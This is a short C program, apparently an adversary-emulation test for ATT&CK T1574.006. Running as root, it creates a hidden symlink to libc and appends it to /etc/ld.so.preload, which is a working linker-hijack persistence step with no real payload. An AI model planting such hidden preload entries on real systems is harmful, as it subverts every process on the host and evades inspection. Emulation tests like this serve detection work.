// T1574.006: lists a hidden link to libc in the loader's preload file. Runs as root.
#include <stdio.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  if (symlink("/lib/x86_64-linux-gnu/libc.so.6", "/usr/local/lib/.libproc.so") != 0) return 1;
  FILE* f = fopen("/etc/ld.so.preload", "a");
  if (!f) return 1;
  fputs("/usr/local/lib/.libproc.so\n", f);
  fclose(f);
  return 0;
}
